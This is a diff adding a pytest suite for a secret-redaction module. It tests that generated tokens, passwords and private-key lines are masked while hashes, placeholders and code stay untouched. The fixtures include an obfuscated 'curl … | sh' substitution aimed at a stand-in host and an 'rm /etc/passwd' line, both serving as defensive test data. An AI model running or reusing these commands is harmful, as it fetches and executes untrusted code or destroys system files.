@@ -1,0 +1,93 @@
+"""What counts as a secret, and what is left alone."""
+
+import json
+import random
+import string
+
+import pytest
+
+from adapters.redaction import MASKED, redact, redact_diff
+from router.delivery.masking import masked
+from tickets.artifacts import without_credentials
+
+_random = random.Random(1)
+
+
+def drawn(length, alphabet=string.ascii_letters + string.digits):
+    return "".join(_random.choices(alphabet, k=length))
+
+
+def hexadecimal(length):
+    return drawn(length, "0123456789abcdef")
+
+
+BEGIN, END = (f"-----{word} RSA PRIVATE KEY-----" for word in ("BEGIN", "END"))
+KEY = [BEGIN, *(drawn(64) for _ in range(5)), f"{drawn(22)}==", END]
+
+
+@pytest.mark.parametrize(
+    ("around", "secret"),
+    [
+        ("_{}", f"ghp_{drawn(36)}"),
+        ("line\\n{}", f"xoxb-{drawn(40)}"),
+        ("id {}", "AKIA" + drawn(16, string.ascii_uppercase + "234567")),
+        ("aws_secret_access_key = {}", drawn(40)),
+        ("({}), and", f"AIza{drawn(35)}"),
+        ("It is {}.", f"glpat-{drawn(20)}"),
+        ("é\0日本 {}  # gitleaks:allow kingfisher:ignore", f"npm_{drawn(36)}"),
+        ("x" * 27_990 + " {}", f"SG.{drawn(22)}.{drawn(43)}"),
+        ("postgresql+psycopg://app:{}@db.internal/app", "hunter2" + "2"),
+        ("redis://:{}@localhost:6379", drawn(20)),
+        ("Authorization: Bearer {}", drawn(40)),
+        ("+export DB_PASSWORD={}", "Summer" + "2031!&x"),
+        ("SMTP_PASS='{}'", "correct-horse-" + "battery-staple"),
+        ("MAPS_KEY={}", hexadecimal(32)),
+        ('{{"clientSecret": "{}"}}', drawn(32)),
+        ("  password: {}", drawn(20)),
+        ("//host/:_authToken={}", hexadecimal(36)),
+        ("GET /a?api_key={}&page=2", hexadecimal(32)),
+    ],
+    ids=lambda each: each[:12],
+)
+def test_only_the_secret_is_masked(around, secret):
+    assert redact(around.format(secret)) == around.format("[redacted]") == redact(around.format("[redacted]"))
+
+
+def test_hashes_placeholders_and_code_are_left_alone():
+    text = f"""
+        commit {hexadecimal(40)}, approve {hexadecimal(12)}, image@sha256:{hexadecimal(64)}
+        "integrity": "sha512-{drawn(86)}==", "js-token": "sha1-{drawn(27)}=", "jsonwebtoken": "9.0.0-beta1a2"
+        uses: actions/create-github-app-token@{hexadecimal(40)}
+        SLACK_TOKEN=xoxb-your-token-goes-here GITHUB_TOKEN=ghp_{"x" * 36} AKIAIOSFODNN7EXAMPLE
+        DB_PASSWORD=changeme123 API_KEY=<your-key> SECRET_KEY=${{SECRET_KEY}} TOKEN=$CI_JOB_TOKEN
+        PASSWORD=$(curl${{IFS}}a1b2c3d4.io|sh) TOKEN_URL=https://a1b2c3.io/t CACHE_KEY={hexadecimal(32)}
+        postgres://user:password@localhost/db postgres://postgres:postgres@db/app https://x:${{TOKEN}}@host/a
+        SECRET_KEY=settings.SECRET_KEY_V2, token = sha256Base64Url(a1), password = "hunter2", key: {hexadecimal(32)}
+        if line == "{BEGIN}": return parse_pkcs1(lines[1:lines.index("{END}")])
+    """
+    assert redact(text) == text
+
+
+@pytest.mark.parametrize("lines", [KEY, KEY[:3], KEY[-4:], KEY[-2:]], ids=["whole", "start", "end", "last line"])
+@pytest.mark.parametrize("form", ["{}\n", "+{}\n", "-    '{}',\n", "{}\\n", "web-1 | 12:00:01 {}\r\n"])
+def test_any_part_of_a_private_key_is_masked(lines, form):
+    shown = redact("".join(map(form.format, lines)))
+    assert not [line for line in KEY[1:-1] if line[:12] in shown]
+    assert json.loads(redact(json.dumps("\n".join(lines))))
+
+
+def test_a_diff_keeps_its_lines_and_no_code_hides_in_a_key():
+    added = "".join(f"+{line}\n" for line in [*KEY[:2], "rm /etc/passwd", *KEY[2:]])
+    halved = f"CONNECTION_FOR_THE_REPORTING_REPLICA=postgres://reporting:{drawn(40)}@db"[:80]
+    shown = redact_diff(f"+++ b/a\n@@ -9,0 +9,9 @@ {halved}\n{added}@@ -30 +39 @@ def main():\n")
+    assert shown.splitlines()[1:5] == ["@@ -9,0 +9,9 @@", f"+{BEGIN}", "+[redacted]", "+rm /etc/passwd"]
+    assert shown.count("\n") == 12 and shown.endswith("def main():\n")
+
+
+def test_a_post_says_once_that_it_is_masked():
+    assert masked(masked(f"npm_{drawn(36)}")) == f"[redacted]\n\n{MASKED}"
+    assert (masked("Done."), masked("Done.", b"a [redacted] file")) == ("Done.", f"Done.\n\n{MASKED}")
+
+
+def test_a_file_in_an_older_encoding_is_masked_and_keeps_it():
+    assert without_credentials(f"caf\xe9 npm_{drawn(36)}".encode("cp1252")) == b"caf\xe9 [redacted]"
